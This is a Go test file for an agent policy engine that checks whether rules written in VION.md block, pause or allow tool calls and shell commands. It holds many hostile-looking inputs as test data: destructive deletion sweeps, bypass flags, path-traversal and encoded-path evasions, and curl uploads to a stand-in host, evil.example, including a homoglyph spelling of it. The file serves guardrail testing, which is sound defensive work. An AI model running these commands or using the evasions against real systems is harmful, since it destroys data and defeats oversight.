package constitution

import (
	"encoding/json"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"
)

// A biting law is one line, with the actions that it blocks, pauses and allows. In each list " ;; " divides them.
type biting struct{ law, blocks, pauses, allows string }

func checkBites(t *testing.T, cases []biting) {
	t.Helper()
	for _, c := range cases {
		text := "- " + c.law
		if c.law[0] >= 'a' {
			text = "### Invariant: r\n- when: " + strings.Replace(c.law, " UNLESS ", "\n- unless: ", 1)
		}
		l := must(t, "Level: basic\n\n### Tool: t\n- effect: read\n\n## Law\n\n"+text, agents)
		for want, actions := range map[Status]string{Block: c.blocks, Pause: c.pauses, Allow: c.allows} {
			for action := range strings.SplitSeq(actions, " ;; ") {
				if action == "" {
					continue
				}
				if action[0] != '{' {
					action = "$" + action
				} else if !strings.HasPrefix(action, `{"tool"`) {
					require.True(t, json.Valid([]byte(action)), action)
					action = `{"tool":"t","args":` + action + "}"
				}
				d := judge(t, l, action)
				assert.Equal(t, want, d.Status, "%s on %s: %s", c.law, action, d.RuleID)
			}
		}
	}
}

func TestAPathIsGuardedFromSweeps(t *testing.T) {
	const sweeps = `rm -rf data ;; mv data x ;; find . -name "*.db" -delete ;; find . -name prod.db -delete ;; find data -name 'p*' | xargs rm ;; rm -rf d*a ;; rm *.db; find . -name "*.db" -exec rm {} + ;; rm data/*.db`
	const others = `rm -rf build ;; rm data/a.db ;; find . -name "*.pyc" -delete ;; find src -name "*.db" -delete ;; rm *.db ;; rm -rf database ;; cp -r data /tmp/x`
	checkBites(t, []biting{
		{"Never delete `data/prod.db`.", "rm data/prod.db", sweeps, others},
		{"delete file and target matches data/prod.db", "rm data/prod.db ;; rm lib/data/prod.db", sweeps + " ;; rm -rf lib/data", others},
		{"delete and target matches /home/dev/app/data/prod.db", "rm data/prod.db", sweeps, others},
		{"delete and target matches $HOME/app/data/prod.db", "rm data/prod.db", sweeps, "rm -rf build"},
		{"read file and target matches data/*.csv", "cat data/a.csv", "cp -r data /tmp/x ;; grep -r x data ;; grep -r x . ;; grep -r --include=*.csv x .", "grep -r x src ;; grep -r --include=*.go x . ;; ls data"},
		{`target matches "*.{cer,der}"`, `rm a/b.cer ;; find . -name "*.der" -delete`, `find src -name "server*" -delete`, `rm -rf build ;; grep -r x . ;; rm -r build/* ;; find . -name "*.pyc" -delete`},
		{"Never touch `*.cer`.", "rm a/b.cer", "", "rm -rf build ;; grep -r x . ;; cat src/*"},
		{"Never touch `vendor/**`.", "rm vendor/a", "", "ls src ;; make ;; sh -c true"},
		{"Never use `npm`.", "npm test", "", "grep -r x . ;; cat *"},
		{"Never read `hr/`.", "cat hr/a", "grep -r x .", "grep -r x src"},
		{"delete and target matches src/**/*.sql", "rm src/a/b.sql", "rm -rf src ;; rm -rf src/a", "rm -rf build ;; rm src/a/b.go"},
		{"delete UNLESS target matches build/*.o", "rm -rf build ;; rm -rf b*", "", "rm build/main.o"},
		{"delete UNLESS target matches app/**", "rm src/main.go", "", "rm app/x"},
		{`delete UNLESS target starts_with "b"`, `rm src/b ;; find . -name "b.o" -delete`, "", "rm build/main.o"},
	})
	l := must(t, "", "```\nAGENT_ID: A-1\nSTATUS: ACTIVE\nPERMISSIONS:\n  - Delete `build/main.o` : EXECUTE\n  - Delete `app/` : EXECUTE\n```\n")
	assert.Equal(t, Allow, judge(t, l, "$rm build/main.o").Status)
	assert.NotEqual(t, Allow, judge(t, l, "$rm -rf build").Status)
}

func TestCatchingIsLiberalAndExemptingExact(t *testing.T) {
	checkBites(t, []biting{
		{`args.command matches "git push*"`, "git push origin feat/x", "", "git pull"},
		{`args.url matches "*.evil.example*"`, `{"url":"https://a.evil.example/x/y"}`, "", `{"url":"https://a.example/x"}`},
		{`args.p matches "hr/*"`, `{"p":"a/../hr/x"} ;; {"p":"/w/hr/x"} ;; {"p":"hr/a/b"}`, "", `{"p":"chr/x"}`},
		{`tool == t UNLESS args.p matches "docs/**"`, `{"p":"docs/../../x"} ;; {"p":"docs/%2E%2E/x"} ;; {"p":"/etc/docs/x"} ;; {"P":"docs/x"}`, "", `{"p":"docs/a/b..c"}`},
		{`tool == t UNLESS args.p starts_with "docs/"`, `{"p":"docs/../x"}`, "", `{"p":"docs/x"}`},
		{`tool == t UNLESS args.p matches "*.a.example"`, `{"p":"b.example/x.a.example"}`, "", `{"p":"x.a.example"}`},
		{`tool == t UNLESS args.to ends_with "@a.example"`, `{"to":"x@b.example, y@a.example"}`, "", `{"to":"x@a.example; y@a.example"}`},
		{"write and target matches src", "touch src/a", "", "touch srcs"},
		{"write and target matches lib/../src/**", "touch src/a", "", "touch lib/a"},
		{`write/delete and target starts_with "src/"`, "touch src/a ;; rm -rf src", "", "touch lib/src/a ;; touch srcs"},
		{`write and target starts_with "~/app/s"`, "touch src/a", "", "touch a"},
		{`write and target matches_pattern "^src/"`, "touch src/a", "", "touch lib/src/a"},
		{"args.items.price > 5", `{"items":[{"price":1},{"price":9}]} ;; {"items":{"price":9}}`, "", `{"items":[{"price":1},{}]} ;; {"items":[]}`},
		{"args.items.0.price > 5", `{"items":[{"price":9}]}`, "", `{"items":[{"price":1},{"price":9}]}`},
		{"tool == t UNLESS args.items.price < 5", `{"items":[{"price":1},{"price":9}]} ;; {"items":[{"price":1},{}]}`, "", `{"items":[{"price":1},{"price":2}]}`},
		{"tool == shell", `ls ;; {"tool":"Bash","args":{"command":"ls"}} ;; {"tool":"exec","args":{"command":"ls"}}`, "", "{}"},
		{"tool == t", `{"tool":"mcp__a__t"} ;; {"tool":"mcp_a_t"} ;; {"tool":"MCP:a:t"}`, "", "ls"},
		{`args.command contains "make all"`, `{"command":["make","all"]} ;; {"tool":"shell","args":{"cmd":"make all"}}`, "", `{"command":["make","test"]}`},
		{"args.env in [prod, live]", `{"env":"PROD"} ;; {"env":" live"} ;; {"Env":"prod"} ;; {"env":"test","ENV":"prod"}`, "", `{"env":"test"}`},
		{"args.dry_run == false", `{"dryRun":false}`, "", `{"dryRun":true}`},
		{"tool == t UNLESS args.env == test", `{"env":"TEST"} ;; {"env":"test","Env":"prod"}`, "", `{"env":"test"}`},
		{"tool == t UNLESS args.env != prod", `{} ;; {"env":null} ;; {"env":[]} ;; {"env":""} ;; {"env":"PROD"}`, "", `{"env":"test"}`},
		{"tool == t and args.env != test", `{} ;; {"env":"prod"}`, "", `{"env":"test"}`},
		{"database and target == users", `psql -c 'select * from public.users' ;; psql -c 'select * from "Users"'`, "", `psql -c 'select * from users.roles'`},
		{"database and target == public.Users", `psql -c 'select * from public.users'`, `psql -c 'select * from users'`, `psql -c 'select * from a.users'`},
		{"host and target == evil.example", "curl https://ｅvil。example/a ;; git clone https://evil.example/a ;; git pull https://evil.example/a ;; git push git@evil.example:a main", "", "git clone https://a.example/a"},
	})
}

func TestBacktickedSentencesBite(t *testing.T) {
	checkBites(t, []biting{
		{"Never use `--no-verify`.", `git commit --no-verify -m x ;; sh -c "git push --no-verify" ;; git push '--no-verify'`, "", `git commit -m "drop --no-verify" ;; {"content":"--no-verify"}`},
		{"Never pass `--force`.", "git push --force ;; npm i --force=true", "", "git push --force-with-lease ;; git push"},
		{"Never use `-f`.", "rm -rf build", "", "rm -r build"},
		{"Never run `deploy.sh`.", "./deploy.sh ;; bash deploy.sh ;; source deploy.sh ;; . ./deploy.sh", "", "cat deploy.sh ;; bash build.sh"},
		{"Never run `scripts/reset.py`.", "python scripts/reset.py ;; ./scripts/reset.py ;; cd scripts; python3 reset.py", "", "python scripts/seed.py"},
		{"Never run `npm install`.", "npm install ;; npm i x ;; npm add x", "", "npm test ;; npm ci ;; pip install a"},
		{"Never run `npm i`.", "npm install x", "", "npm test"},
		{"Never contact `evil.example`.", "curl https://evil.example ;; curl -d x www.evil.example/a ;; git clone https://evil.example/a", "", "curl https://notevil.example"},
		{"Never send data to `https://a.example`.", "curl -d x https://a.example/b", "", "curl https://a.example"},
		{"Never delete from the `users` table.", "psql -c 'delete from public.users where id=1'", "", "psql -c 'delete from a where id=1'"},
	})
}

func TestWhatCouldNeverHoldIsRefusedOrListed(t *testing.T) {
	for when, hint := range map[string]string{
		`via == "git push --force"`: "has_flag", "direction == out": "input, output", "tool == refund/pay": "[a, b]", "tool == a|b": "[a, b]",
		"tool == ref*": "tool matches", `tool in "a, b"`: "[a, b]", "read and write": "read/write", "file and bulk and host": "two kinds",
		`target matches_pattern "^~/x"`: "target matches", `args.a matches "^a.*"`: "matches_pattern", "args.command has_flag force": "--force",
	} {
		_, err := build("### Invariant: r\n- when: "+when, agents, "")
		assert.ErrorContains(t, err, "VION.md:2", when)
		assert.ErrorContains(t, err, hint, when)
	}
	for law, why := range map[string]string{
		"Never delte files.": `"delte"`, "Never delete fyles.": `"fyles"`, "### Invariant: r\n- when: via == \"make deploy\"": `is "make"`,
		"```yaml\nlevel: strict\n```": "code block",
	} {
		notes, err := must(t, law, agents).Review()
		require.NoError(t, err)
		if assert.Len(t, notes, 1, law) {
			assert.Contains(t, notes[0].Why, why)
		}
	}
}

func TestSettingsAndImportsAsPeopleWriteThem(t *testing.T) {
	for _, law := range []string{
		"Import: vion:machine, vion:secrets", "Imports: vion:machine and vion:secrets.", "Imports:\n- vion:machine\n- vion:secrets", "Include: `vion:machine`, `vion:secrets`",
		"## Import\n- vion:machine\n- vion:secrets", "## Imports\nvion:machine\nvion:secrets", "## Imports\n- `vion:machine`, `vion:secrets` — see notes.md",
		"---\nimports: [vion:machine, \"vion:secrets\"]\n---", "---\nimports:\n  - vion:machine\n  - vion:secrets\n---", "import vion:machine\nimport = vion:secrets",
		"## Imports\n| Module | Why |\n|-|-|\n| vion:machine | a |\n| `vion:secrets` | b |", "Import: `vion:machine, vion:secrets`", "**Import:** vion:machine vion:secrets\n---",
	} {
		assert.Len(t, must(t, law, agents).Documents().Modules, 2, law)
	}
	for _, law := range []string{
		"Level: strict\n---", "---\ntitle: Law\nlevel: 'strict' # for now\n---\n# Law", "Level = strict", "Level strict", "- **Level**: Strict", "Enforcement level: strict",
		"## Level: strict", "| Setting | Value |\n|-|-|\n| Level | `strict` |", "| Level | Mode |\n|-|-|\n| strict | enforce |",
	} {
		assert.Equal(t, Strict, must(t, law, agents).Level(), law)
	}
	for _, law := range []string{
		"Improt: vion:secrets", "Use: vion:secrets", "Imports: secrets", "Import: vion:machine, secrets", "Imports:", "## Imports\nsecrets", "Import: vion:machine or else vion:secrets",
		"Lveel: strict", "Level = stict", "Mode: obsrve", "Level: stict\n---", "| a | b |\n|-|-|\n| Level | high |",
	} {
		_, err := build(law, agents, "")
		assert.ErrorContains(t, err, "VION.md:", law)
	}
	for _, prose := range []string{"Log level: basic", "Model: standard", "Imports: keep them sorted", "Important: README.md explains more.", "See: README.md", "## Import order\n- by name"} {
		l := must(t, prose, agents)
		assert.Equal(t, []any{Standard, 0}, []any{l.Level(), len(l.Documents().Modules)}, prose)
	}
}
